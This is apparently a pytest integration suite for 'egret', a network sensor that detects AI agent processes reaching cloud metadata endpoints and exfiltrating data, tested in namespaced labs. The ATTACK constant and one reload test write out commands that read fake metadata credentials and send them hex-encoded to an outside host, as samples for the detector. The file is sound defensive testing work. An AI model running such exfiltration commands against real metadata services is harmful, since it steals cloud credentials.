"""Real clients and mocks, in network namespaces that these tests make."""

import json
import os
import shutil
import signal
import subprocess
import tempfile
from pathlib import Path

import pytest

from lab import MirrorLab
from support import EGRET, ROOT, command, field, wait_for

KEYS = json.dumps(
    {"AccessKeyId": "ASIAQ2W3E4R5T6Y7U2I3", "SecretAccessKey": "nqvd9l4tPxBiEJotPvaQ9oRh44xoZJWcihDxGu33"}
)
FETCH = "import signal, sys, requests; requests.get(sys.argv[1]); print(flush=True); signal.pause()"
PYTHON_FETCH = ["/usr/bin/python3", "-c", FETCH]
ATTACK = "import sys, requests; requests.get(sys.argv[2] + '/c?data=' + requests.get(sys.argv[1]).content.hex())"
# Runs a command below as many shells as its first argument says. Each dies with its parent.
NESTED = """
depth=$1; shift
[ "$depth" = 0 ] || set -- sh "$0" $((depth - 1)) "$@"
setpriv --pdeathsig=KILL "$@"; exit
"""
FOUND = ["exfil-chain", "hex-exfil", "imds-access", "imds-credentials", "secret-exfil"]
ADVISORY = ROOT / "dashboards/sigma"


@pytest.fixture
def host(hosts):
    made = hosts.add()
    made.serve("127.0.0.9", 8169, KEYS)
    made.serve("127.0.0.8", 80)
    return made


def curl(host, url):
    return host.run("curl", "-s", "--max-time", "20", url, check=False).stdout


@pytest.mark.parametrize("interface", ["lo", "any"])
def test_loopback_as_another_user_without_capabilities(interface, host, start, write):
    config = write("metadata_endpoints: ['127.0.0.9:8169']")
    egret = start("-i", interface, "-c", config, "--user", "nobody", prefix=host.prefix).said("watching")
    for task in Path(f"/proc/{egret.process.pid}/task").iterdir():
        state = dict(line.split(":\t") for line in (task / "status").read_text().splitlines() if ":\t" in line)
        assert state["Uid"].split() == ["65534"] * 4 and state["NoNewPrivs"] == "1"
        assert [int(state[name], 16) for name in ("CapInh", "CapPrm", "CapEff", "CapBnd", "CapAmb")] == [0] * 5
    host.python(ATTACK, "http://127.0.0.9:8169/latest/", "http://127.0.0.8")
    assert egret.found("hex-exfil").one("exfil-chain")["observer"]["ingress"]["interface"]["name"] == interface
    assert egret.stop(signal.SIGINT).rules == sorted([*FOUND, "internal-access"])


def test_cap_net_raw_is_enough_and_needed(host):
    with tempfile.TemporaryDirectory() as folder:
        os.chmod(folder, 0o755)
        as_nobody, copy = ["setpriv", "--reuid=65534", "--regid=65534", "--clear-groups"], shutil.copy(EGRET, folder)
        denied = host.run(*as_nobody, copy, "-i", "lo", check=False)
        assert denied.returncode == 2 and "CAP_NET_RAW" in denied.stderr
        egret = host.spawn(
            *as_nobody, "--inh-caps=+net_raw", "--ambient-caps=+net_raw", copy, "-i", "lo", "--status", 8080
        )
        wait_for(lambda: curl(host, "http://127.0.0.1:8080/healthz") == "ok\n")
        curl(host, "http://127.0.0.8/")
        wait_for(lambda: "internal-access" in curl(host, "http://127.0.0.1:8080/findings"))
        assert "CapPrm:\t0000000000000000" in Path(f"/proc/{egret.pid}/status").read_text()


def test_an_idle_link_still_runs_the_timers(host, start):
    egret = start("-i", "lo", prefix=host.prefix).said("watching")
    host.spawn(
        "/usr/bin/python3", "-c", "import socket, time; s = socket.create_connection(('127.0.0.8', 80)); time.sleep(90)"
    )
    assert egret.found("internal-access").findings[0]["egret"]["target"] == "127.0.0.8:80"


def test_its_own_connections_are_ignored(host, start, tmp_path):
    host.spawn("redis-server", "--port", 6379, "--bind", "127.0.0.1", "--save", "", "--dir", tmp_path)
    egret = start("-i", "lo", "--redis", "redis://127.0.0.1", "--status", 8080, prefix=host.prefix).said("watching")
    curl(host, "http://127.0.0.8/")
    wait_for(lambda: json.loads(curl(host, "http://127.0.0.1:8080/status"))["redis"]["delivered"])
    result = egret.stop()
    assert [f["egret"]["target"] for f in result.findings] == ["127.0.0.8:80"] and "own connections" in result.stderr


@pytest.mark.parametrize("threads", [1, 2])
def test_reload_keeps_what_was_read_and_refuses_a_bad_file(threads, host, start, write, tmp_path):
    config, output = write("rules: {exfil-chain: {enabled: false}}"), tmp_path / "findings"
    egret = start("-i", "lo", "-c", config, "-o", output, "--threads", threads, prefix=host.prefix).said("watching")
    curl(host, "http://127.0.0.9:8169/")
    wait_for(output.read_text)
    output.rename(tmp_path / "rotated")
    for text, words in (("rules: {exfil-chain: {level: low}}", "reloaded"), ("rulez: {}", 'did you mean "rules"')):
        config.write_text(text)
        egret.process.send_signal(signal.SIGHUP)
        egret.said(words)
    wait_for(output.exists)
    curl(host, "http://127.0.0.8/?data=" + KEYS.encode().hex())
    egret.stop()
    levels = {f["rule"]["id"]: f["egret"]["level"] for f in map(json.loads, output.read_text().splitlines())}
    assert levels["exfil-chain"] == "low"


def attack_in(lab):
    lab.service.serve(lab.SERVICE, 8169, KEYS)
    lab.outside.serve(lab.OUTSIDE, 80)
    lab.agent.python(ATTACK, f"http://{lab.SERVICE}:8169/latest/", f"http://{lab.OUTSIDE}")


def watch(lab, start, write, *args):
    config = write(f"agents: [{lab.AGENT}]\nmetadata_endpoints: ['{lab.SERVICE}:8169']")
    return start("-i", "mon0", "-c", config, *args, prefix=lab.sensor.prefix).said("watching")


@pytest.mark.parametrize("vxlan", [False, True])
def test_mirror_lab(vxlan, hosts, start, write):
    lab = MirrorLab(hosts, vxlan)
    egret = watch(lab, start, write, "--threads", 2, "--user", "nobody")
    attack_in(lab)
    assert field(egret.found("hex-exfil").one("exfil-chain"), "egret.tunnel.id") == (42 if vxlan else None)
    assert egret.stop().rules == FOUND


@pytest.mark.parametrize("falls_behind", [False, True])
def test_one_interface_for_each_direction(falls_behind, hosts, start, write):
    lab = MirrorLab(hosts)
    lab.switch.link("span2", lab.sensor, "mon1")
    lab.switch.sh(
        "tc filter delete dev p0 ingress;"
        "tc filter add dev p0 ingress protocol all u32 match u32 0 0 action mirred egress mirror dev span2"
    )
    egret = watch(lab, start, write, "-i", "mon1").said("watching", 2)
    if falls_behind:  # so that each ring holds its whole side of the attack
        egret.process.send_signal(signal.SIGSTOP)
    attack_in(lab)
    egret.process.send_signal(signal.SIGCONT)
    assert egret.found("hex-exfil") and egret.stop().rules == FOUND


@pytest.mark.parametrize("is_deleted", [False, True])
def test_an_interface_that_comes_back_is_picked_up(is_deleted, hosts, start, write):
    lab = MirrorLab(hosts)
    egret = watch(lab, start, write, "--status", 8080, "--user", "nobody")
    lab.sensor.sh("ip link delete mon0" if is_deleted else "ip link set mon0 down")
    wait_for(lambda: "mon0 has no link" in curl(lab.sensor, "http://127.0.0.1:8080/healthz"))
    if is_deleted:
        lab.switch.link("span", lab.sensor, "mon0")
        for n in range(3):
            lab.switch.sh(
                f"tc filter add dev p{n} ingress protocol all u32 match u32 0 0 action mirred egress mirror dev span"
            )
    lab.sensor.sh("ip link set mon0 up")
    wait_for(lambda: curl(lab.sensor, "http://127.0.0.1:8080/healthz") == "ok\n")
    attack_in(lab)
    assert egret.found("hex-exfil") and egret.stop().rules == FOUND


def test_drops_and_silence_make_it_unhealthy(host, start, write):
    config = write("ring_bytes: 1MiB\nstatus: {max_idle_seconds: 1}")
    egret = start("-i", "lo", "-c", config, "--status", 8080, prefix=host.prefix).said("watching")
    wait_for(lambda: "no packet for" in curl(host, "http://127.0.0.1:8080/healthz"))
    egret.process.send_signal(signal.SIGSTOP)
    host.python(
        "import socket\ns = socket.socket(type=socket.SOCK_DGRAM)\n"
        "for _ in range(5000): s.sendto(bytes(1400), ('127.0.0.1', 9))"
    )
    egret.process.send_signal(signal.SIGCONT)
    wait_for(lambda: "were dropped" in curl(host, "http://127.0.0.1:8080/healthz"))
    assert "dropped by the kernel" in egret.stop().stderr


def test_the_nftables_baseline_lets_through_only_what_was_seen(hosts, start, write):
    lab = MirrorLab(hosts)
    for server, address, port in (
        (lab.service, lab.SERVICE, 80),
        (lab.service, lab.SERVICE, 81),
        (lab.outside, lab.OUTSIDE, 80),
    ):
        server.serve(address, port)
    egret = watch(lab, start, write, "--baseline", "nftables")
    curl(lab.agent, f"http://{lab.SERVICE}/")
    egret.process.terminate()
    assert egret.process.wait(60) == 0
    urls = [f"http://{lab.SERVICE}/", f"http://{lab.OUTSIDE}/", f"http://{lab.SERVICE}:81/"]
    assert [curl(lab.agent, url) for url in urls] == ["ok"] * 3
    lab.agent.sh(f"nft -c -f {egret.out}; nft -f {egret.out}; nft -f {egret.out}")
    assert [curl(lab.agent, url) for url in urls] == ["ok", "ok", ""]
    sample = command(
        "-r", ROOT / "pcaps/incidents.pcap", "--agents", "10.20.0.1/24,fd00:20::/64", "--baseline", "nftables"
    )
    lab.sensor.run("nft", "-c", "-f", write(sample.stdout))


@pytest.fixture
def watch_processes(host, start):
    def begin(*args):
        egret = start("-i", "lo", "--processes", "--user", "nobody", *args, prefix=host.prefix)
        wait_for(lambda: "watch" in egret.err.read_text())
        if "watch processes" in egret.err.read_text():
            pytest.skip(egret.err.read_text())
        return egret.said("watching")

    return begin


@pytest.fixture
def lasting_curl(tmp_path):
    """Prints the reply's head, and then waits for a reader that never comes."""
    os.mkfifo(tmp_path / "body")
    return ["curl", "-s", "--dump-header", "-", "--output", tmp_path / "body"]


def fetch_and_stay(host, *client):
    """A client that exits at once may be gone before egret has looked at it, so these stay until the test ends."""
    process = host.spawn(*client)
    assert process.stdout.readline()
    return process


def test_the_advisorys_rule_reports_the_smolagents_process_only(host, watch_processes):
    egret = watch_processes("--sigma", ADVISORY)
    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/", "cloud-init")
    pid = fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/", "smolagents").pid
    egret.found("internal-access", 2)
    result = egret.stop()
    finding = result.one("7a3f1c2d-4b8e-4f0a-9c6d-1e2a5b3d8f4c")
    assert (finding["process"]["pid"], finding["user"]["name"], result.closings) == (pid, "root", [])
    assert finding["process"]["executable"] == os.path.realpath("/usr/bin/python3")
    assert [f["egret"]["target"] for f in result.findings] == ["127.0.0.8:80"] * 3


def test_selectors_allow_entries_and_masked_command_lines(host, watch_processes, write, lasting_curl):
    config = write("agents: [{command_line: '*smolagents*'}]\nallow: [{process: '*/curl', port: 8169}]")
    egret = watch_processes("-c", config)
    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/")
    fetch_and_stay(host, *lasting_curl, "-A", "smolagents", "http://127.0.0.9:8169/")
    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.8/", "smolagents", "--user", "me:hunter2")
    egret.found("internal-access")
    result = egret.stop()
    assert result.one("internal-access")["process"]["command_line"].endswith("] --user [10 characters masked]")
    assert "hunter2" not in result.stdout


@pytest.mark.parametrize("depth, name, is_reported", [(2, "smolagents", True), (2, "cron", False), (40, "cron", True)])
def test_a_descendant_too_deep_to_trace_counts_as_an_agent(
    depth, name, is_reported, host, watch_processes, write, lasting_curl
):
    egret = watch_processes("-c", write("agents: [{command_line: '*smolagents*'}]"))
    script = write(NESTED)
    parent = f"import subprocess, sys; subprocess.run(sys.argv[1:])  # {name}"
    client = ["setpriv", "--pdeathsig=KILL", "sh", script, depth, *lasting_curl, "http://127.0.0.8/"]
    fetch_and_stay(host, "/usr/bin/python3", "-c", parent, *client)
    fetch_and_stay(host, *PYTHON_FETCH, "http://127.0.0.9:8169/", "smolagents")
    wait_for(lambda: "127.0.0.9:8169" in egret.out.read_text())
    result = egret.stop()
    programs = [os.path.basename(finding["process"]["executable"]) for finding in result.findings]
    assert programs.count("curl") == is_reported
    assert ("ancestors are not all known" in result.stderr) == (depth == 40)


def test_an_unknown_process_is_said_and_still_reported(host, watch_processes, write, tmp_path):
    os.mkfifo(tmp_path / "go")
    early = host.spawn(
        "/usr/bin/python3",
        "-c",
        "import socket, sys; s = socket.create_connection(('127.0.0.8', 80));"
        "print(flush=True); open(sys.argv[1]).read(); s.sendall(b'GET / HTTP/1.0\\r\\n\\r\\n'); s.recv(99)",
        tmp_path / "go",
    )
    early.stdout.readline()
    egret = watch_processes("-c", write("agents: [{command_line: '*smolagents*'}]"))
    (tmp_path / "go").write_text("")
    finding = egret.found("internal-access").one("internal-access")
    assert finding["egret"]["process_unknown"] and "process" not in finding


def test_the_container_id_comes_from_the_cgroup(host, watch_processes, lasting_curl):
    mounts = subprocess.run(
        ["findmnt", "-nt", "cgroup2", "-o", "TARGET"], capture_output=True, text=True
    ).stdout.split()
    if not mounts or not os.access(mounts[0], os.W_OK):
        pytest.skip("needs a writable cgroup2 hierarchy")
    egret, name = watch_processes(), os.urandom(32).hex()
    group = Path(mounts[0], f"docker-{name}.scope")
    group.mkdir()
    enter = f'echo $$ > {group}/cgroup.procs; exec "$@"'
    client = subprocess.Popen(["sh", "-ec", enter, "sh", *host.prefix, *lasting_curl, "http://127.0.0.8/"])
    try:
        assert egret.found("internal-access").one("internal-access")["container"]["id"] == name
    finally:
        client.kill()
        client.wait()
        group.rmdir()
